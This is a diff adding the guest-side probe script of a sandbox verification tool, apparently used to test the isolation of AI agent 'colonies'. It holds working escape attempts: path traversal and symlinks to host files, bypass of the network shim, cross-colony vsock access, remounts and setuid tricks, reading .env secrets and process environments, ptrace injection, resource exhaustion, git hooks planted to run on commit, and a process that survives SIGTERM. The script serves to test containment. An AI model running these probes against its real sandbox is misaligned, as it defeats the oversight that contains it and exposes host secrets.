@@ -1,0 +1,256 @@
+"""The guest's half of `skep verify`.
+
+Each line of standard input names a probe and gives its arguments, as JSON. Each answer has two parts: `control`, what
+the same means got from a place where they are allowed, and `loot`, what they got from where they are not. The host
+judges both, so no canary is ever told to the guest.
+"""
+
+import contextlib
+import ctypes
+import json
+import os
+import resource
+import signal
+import socket
+import struct
+import subprocess
+import sys
+import threading
+from collections.abc import Callable
+
+Answer = tuple[str, str]
+HOST, BOOT_PORT, EGRESS_PORT, AGENT_PORT = 2, 1024, 1025, 1026
+PTRACE_SEIZE = 0x4206
+REMOUNT_BIND = 0x1020
+PATIENCE = 120
+libc = ctypes.CDLL(None)
+held: list[socket.socket] = []
+
+
+def sh(script: str) -> str:
+    done = subprocess.run(["sh", "-c", script], stdin=subprocess.DEVNULL, capture_output=True)
+    return done.stdout.decode(errors="replace")
+
+
+def read(path: str) -> str:
+    with contextlib.suppress(OSError), open(path, errors="replace") as file:
+        return file.read(1 << 20)
+    return ""
+
+
+def talk(family: int, address: tuple[object, int], words: bytes = b"") -> str:
+    """What the other end says before it closes."""
+    with contextlib.suppress(OSError), socket.socket(family) as peer:
+        peer.settimeout(PATIENCE)
+        peer.connect(address)
+        peer.sendall(words)
+        peer.shutdown(socket.SHUT_WR)
+        return peer.makefile(errors="replace").read()
+    return ""
+
+
+def past_the_shim(host: str, port: int) -> str:
+    """Names a destination to the host directly, as a guest that has replaced its network shim would."""
+    header = struct.pack(">BBHB", 1, 0, port, len(host)) + host.encode()
+    return talk(socket.AF_VSOCK, (HOST, EGRESS_PORT), header + f"GET / HTTP/1.0\r\nHost: {host}\r\n\r\n".encode())
+
+
+def fetch(url: str, *options: str) -> str:
+    return sh(f"curl -si -m {PATIENCE} {' '.join(options)} {url}")
+
+
+def all_shares() -> str:
+    """Every file of every share, through a mount of the device's own root."""
+    if not os.path.ismount("/raw"):
+        os.makedirs("/raw", exist_ok=True)
+        libc.mount(b"skep", b"/raw", b"virtiofs", 0, None)
+    return sh("ls -a /raw; grep -Rah . /raw/*/")
+
+
+def hello() -> Answer:
+    return os.environ["SKEP_COLONY"], os.environ["KEY"]
+
+
+def host_files(canary: str) -> Answer:
+    os.symlink(canary, "/workspace/escape")
+    places = ["/workspace", "/harness/git", "/harness/out", "/mnt/ro", "/mnt/rw", "/raw/workspace"]
+    loot = all_shares() + read(canary) + read("/workspace/escape") + read("/mnt/ro/link")
+    for place in places:
+        for depth in range(1, 8):
+            loot += read(place + "/.." * depth + "/" + os.path.basename(canary))
+    os.unlink("/workspace/escape")
+    return read("/mnt/ro/visible"), loot
+
+
+def private_addresses(opened: str, open_port: int, addresses: list[str], names: list[str]) -> Answer:
+    loot = "".join(talk(socket.AF_INET, (address, 443), b"GET / HTTP/1.0\r\n\r\n") for address in addresses)
+    loot += fetch(" ".join(f"https://{host}/" for host in addresses + names), "-k")
+    loot += "".join(past_the_shim(host, port) for host in addresses + names for port in (80, 443))
+    return talk(socket.AF_INET, (opened, open_port)), loot
+
+
+def listen() -> Answer:
+    """Makes this colony worth visiting: it has a file, and a server that gives the file out."""
+    word = os.urandom(16).hex()
+    for path in "/workspace/own", "/tmp/own":
+        with open(path, "w") as file:
+            file.write(word)
+    server = socket.create_server(("127.0.0.1", 7000))
+
+    def serve() -> None:
+        while True:
+            with server.accept()[0] as client:
+                client.sendall(word.encode())
+
+    threading.Thread(target=serve, daemon=True).start()
+    return talk(socket.AF_INET, ("127.0.0.1", 7000)), ""
+
+
+def other_colony(its_placeholder: str, url: str) -> Answer:
+    loot = all_shares() + read("/tmp/own") + talk(socket.AF_INET, ("127.0.0.1", 7000))
+    loot += past_the_shim("localhost", 7000)
+    for cid in range(4, 8):
+        with socket.socket(socket.AF_VSOCK) as peer:
+            loot += "REACHED" if peer.connect_ex((cid, AGENT_PORT)) == 0 else ""
+    return all_shares(), loot + fetch(url, f"-H 'Authorization: Bearer {its_placeholder}'")
+
+
+def mount_tricks() -> Answer:
+    all_shares()
+    for place in b"/harness/git", b"/mnt/ro":
+        if libc.mount(None, place, None, REMOUNT_BIND, None) != 0:
+            return "", ""
+    attempt = "(echo x > {0}) 2>/dev/null && echo WROTE {0}"
+    targets = ["/harness/git/new", "/harness/git/HEAD", "/raw/git/HEAD", "/mnt/ro/visible", "/raw/mount-0/new"]
+    targets += ["/raw/workspace/.git", "/raw/workspace/.skep/config.toml", "/raw/workspace/.claude", "/raw/new"]
+    loot = sh("; ".join(attempt.format(target) for target in targets))
+    loot += sh("""cd /raw/workspace
+        mv .skep moved && echo WROTE moved
+        ln .skep/config.toml linked && echo WROTE linked
+        ln ../mount-0/visible borrowed && echo WROTE borrowed
+        mknod device b 8 0 && echo WROTE device
+        cp /bin/true setuid && chmod 6755 setuid""")
+    return sh(attempt.format("/raw/workspace/allowed")), loot
+
+
+def unmasking() -> Answer:
+    every_object = "git --no-replace-objects cat-file --batch-all-objects --batch"
+    loot = sh(f"""cat .env .npmrc; git show HEAD:.env; git log -p; {every_object}
+        cd /mnt/rw; cat .env inner/.env .ENV
+        ln .env linked; ln -s .env pointed; mv .env renamed; mv inner outer
+        cat linked pointed renamed outer/.env outer/*""")
+    return sh(f"{every_object}; cat /mnt/rw/outer/visible"), loot + all_shares()
+
+
+def proc_and_sys() -> Answer:
+    loot = sh("""echo verified > /proc/sys/kernel/domainname
+        cat /proc/[0-9]*/environ /proc/[0-9]*/cmdline /proc/cmdline /proc/mounts /proc/sys/kernel/random/boot_id
+        ls /sys/class/net /sys/block /proc/1/root/""")
+    return read("/proc/self/environ") + read("/proc/sys/kernel/domainname"), loot
+
+
+def unlisted_programs() -> Answer:
+    attempts = ["/usr/bin/id", "sh -c id", "cp /usr/bin/id /tmp/id && /tmp/id", "cp /usr/bin/id ./cp && ./cp"]
+    return sh("cp --version"), sh("; ".join(attempts))
+
+
+def changing_egress(opened: str, open_port: int, closed_port: int) -> Answer:
+    sh(f"echo \"network.allow = ['tcp://{opened}:{closed_port}']\" > /raw/workspace/.skep/config.toml")
+    loot = past_the_shim(opened, closed_port) + talk(socket.AF_INET, (opened, closed_port))
+    loot += fetch(f"http://{opened}:{closed_port}/", f"-x http://{opened}:{closed_port}")
+    for port in 0, 22, BOOT_PORT, AGENT_PORT, closed_port:
+        with socket.socket(socket.AF_VSOCK) as peer:
+            loot += f"REACHED {port}" if peer.connect_ex((HOST, port)) == 0 else ""
+    return past_the_shim(opened, open_port), loot
+
+
+def process_injection(pids: list[int]) -> Answer:
+    def seize(pid: int) -> str:
+        seized = libc.ptrace(PTRACE_SEIZE, pid, 0, 0) == 0
+        return read(f"/proc/{pid}/comm") if seized else ""
+
+    with subprocess.Popen(["sleep", "1000"]) as child:
+        control = seize(child.pid)
+        child.kill()
+    # A guest's process that happens to have one of these numbers is left in peace.
+    foreign = [pid for pid in pids if not os.path.exists(f"/proc/{pid}")]
+    return control, "".join(map(seize, foreign)) + sh("cat /proc/[0-9]*/comm")
+
+
+def credential(bound: str, other: str) -> Answer:
+    bearer = '-H "Authorization: Bearer $KEY"'
+    loot = fetch(f"{other}/v1/stray {bound}/admin/stray {bound}/v1/../stray", "--path-as-is", bearer)
+    loot += fetch(f"{bound}/v1/stray", '-H "X-Note: $KEY" -d "$KEY"')
+    loot += fetch(f"{other}/v1/stray", bearer, f"-H 'Host: {bound.removeprefix('https://')}'")
+    return fetch(f"{bound}/v1/fine", bearer), loot + fetch(f"{bound}/echo", bearer)
+
+
+def exhaust_memory() -> Answer:
+    return sh("(echo 1000 > /proc/self/oom_score_adj; exec tail /dev/zero); echo status $?"), ""
+
+
+def exhaust_disk(mebibytes: int, files: int) -> Answer:
+    control = sh("head -c 1M /dev/zero > /workspace/small && echo WROTE; rm /workspace/small; mkdir /workspace/fill")
+    sh(f"for place in /workspace/fill /tmp; do head -c {mebibytes}M /dev/zero > $place/large; done; rm /tmp/large")
+    with contextlib.suppress(OSError):
+        for number in range(files):
+            open(f"/workspace/fill/{number}", "w").close()
+    return control, ""
+
+
+def exhaust_processes(count: int) -> Answer:
+    sh(f"for n in $(seq {count}); do (read never < /tmp/never) > /dev/null 2>&1 & done")
+    return str(sum(name.isdigit() for name in os.listdir("/proc"))), ""
+
+
+def exhaust_descriptors(count: int) -> Answer:
+    resource.setrlimit(resource.RLIMIT_NOFILE, (2 * count, 2 * count))
+    with contextlib.suppress(OSError):
+        while len(held) < count:
+            peer = socket.socket(socket.AF_VSOCK)
+            peer.connect((HOST, EGRESS_PORT))
+            held.append(peer)
+    return str(len(held)), ""
+
+
+def tidy() -> Answer:
+    held.clear()
+    return sh("rm -rf /workspace/fill /workspace/setuid; : > /tmp/never"), ""
+
+
+def smuggle(trap: str, canary: str) -> Answer:
+    return sh(f"""echo honest >> README.md
+        echo '* filter=trap diff=trap' > .gitattributes; ln -s {canary} escape; echo stolen > .env
+        for folder in nested/.git nested/.GIT nested/.claude; do
+            mkdir -p $folder/hooks
+            printf '[core]\\nfsmonitor = touch {trap}\\n' > $folder/config
+            printf '#!/bin/sh\\ntouch {trap}\\n' | tee $folder/hooks/pre-commit > $folder/hooks/pre-push
+            chmod +x $folder/hooks/*
+        done"""), ""
+
+
+def change_workflow() -> Answer:
+    os.makedirs(".github/workflows")
+    open(".github/workflows/ci.yml", "w").close()
+    return "", ""
+
+
+def stay_behind() -> Answer:
+    if os.fork() == 0:
+        os.setsid()
+        os.closerange(0, 3)
+        signal.signal(signal.SIGTERM, signal.SIG_IGN)
+        signal.signal(signal.SIGHUP, signal.SIG_IGN)
+        while True:
+            with open("/workspace/writer.log", "a") as log:
+                log.write("still here\n")
+            threading.Event().wait(0.05)
+    return "", ""
+
+
+if __name__ == "__main__":
+    os.mkfifo("/tmp/never")
+    for line in sys.stdin:
+        name, arguments = json.loads(line)
+        probe: Callable[..., Answer] = globals()[name]
+        print(json.dumps(probe(*arguments)), flush=True)
